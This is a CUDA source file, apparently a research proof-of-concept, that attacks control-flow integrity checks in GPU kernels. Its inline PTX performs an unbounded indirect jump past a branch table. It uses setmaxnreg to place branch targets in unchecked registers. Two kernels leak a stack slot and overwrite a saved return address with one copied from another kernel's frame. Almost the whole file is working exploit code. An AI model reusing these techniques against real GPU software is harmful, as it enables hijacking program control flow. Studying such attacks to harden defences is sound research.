// Attacks on kernels whose checks get no new register.
#include "attack.cuh"
#include "crowd.cuh"

__device__ Leak leak;
__device__ volatile int count;
__device__ unsigned frames[2][FRAME_WORDS];

// A jump through a table whose index nothing bounds, with the next table's entries behind it.
__device__ __forceinline__ unsigned jump(unsigned table, unsigned index)
{
    unsigned way;

    asm volatile("{\n"
                 ".reg .pred p;\n"
                 "setp.eq.u32 p, %1, 1; @p bra second;\n"
                 "setp.eq.u32 p, %1, 2; @p bra third;\n"
                 "t0: .branchtargets a0, a1; brx.idx %2, t0;\n"
                 "second: t1: .branchtargets b0, b1, b2; brx.idx %2, t1;\n"
                 "third: t2: .branchtargets c0, c1; brx.idx %2, t2;\n"
                 "a0: mov.u32 %0, %%clock; or.b32 %0, %0, 64; bra done;\n"
                 "a1: mov.u32 %0, %%clock; or.b32 %0, %0, 65; bra done;\n"
                 "b0: mov.u32 %0, %%laneid; add.u32 %0, %0, 1; bra done;\n"
                 "b1: mov.u32 %0, %%laneid; xor.b32 %0, %0, 2; bra done;\n"
                 "b2: mov.u32 %0, %%laneid; or.b32 %0, %0, 3; bra done;\n"
                 "c0: mov.u32 %0, %%clock; or.b32 %0, %0, 66; bra done;\n"
                 "c1: mov.u32 %0, %%clock; or.b32 %0, %0, 67;\n"
                 "done:\n"
                 "}"
                 : "=r"(way)
                 : "r"(table), "r"(index));
    return way;
}

// The branch's target lies in registers that only setmaxnreg has given the warp.
extern "C" __global__ void __launch_bounds__(384, 1)
    register_pool(unsigned *out, bool attack, unsigned one)
{
#if defined(__CUDA_ARCH_FEAT_SM90_ALL)
    if (threadIdx.x >= 128) {
        asm volatile("setmaxnreg.dec.sync.aligned.u32 24;");
        return;
    }
    asm volatile("setmaxnreg.inc.sync.aligned.u32 240;");
#endif
    crowd_in_fours<48>(out, [=](unsigned x) {
        unsigned way = jump(one, attack && x == 1 && threadIdx.x == 0 ? 3 * one : x % 3);

        if (way & 64)
            report->marker = MARKER;
        return way;
    });
    report->result = 1;
}

extern "C" __global__ void find_slot()
{
    leak_pad<1>(&leak);
}

// These two have one call each of the same function, and not one register to spare.
extern "C" __global__ void __maxnreg__(32) with_pad(unsigned *out)
{
    volatile unsigned room[FRAME_WORDS]; // keeps the over-read inside the stack

    room[leak.slot] = 0;
    crowd<40>(out, [&](unsigned) {
        exchange<0>(frames[0], FRAME_WORDS, nullptr, 0);
        land();
        return room[leak.slot];
    });
}

// It returns to the other kernel's call site, which a set check would let through.
extern "C" __global__ void __maxnreg__(32) other_kernel(unsigned *out, int attack)
{
    volatile unsigned room[FRAME_WORDS];

    room[leak.slot] = 0;
    crowd<40>(out, [&](unsigned) {
        exchange<0>(frames[1], count ? 0 : FRAME_WORDS, frames[1], count);
        frames[1][leak.slot] = report->target = frames[0][leak.slot];
        frames[1][leak.slot + 1] = frames[0][leak.slot + 1];
        __threadfence_system();
        armed = true;
        count = BUFFER_WORDS + attack * (leak.slot + 2 - BUFFER_WORDS);
        return room[leak.slot];
    });
    report->result = 1;
}

int main(int argc, char **argv)
{
    Options options = start(argc, argv);
    unsigned *out = results();

    if (find_case(options, {"register_pool", "other_kernel"}) == 0) {
        register_pool<<<1, 384>>>(out, options.attack, 1);
    } else {
        find_slot<<<1, 1>>>();
        with_pad<<<1, 1>>>(out);
        other_kernel<<<1, 1>>>(out, options.attack);
    }
    return finish(options);
}
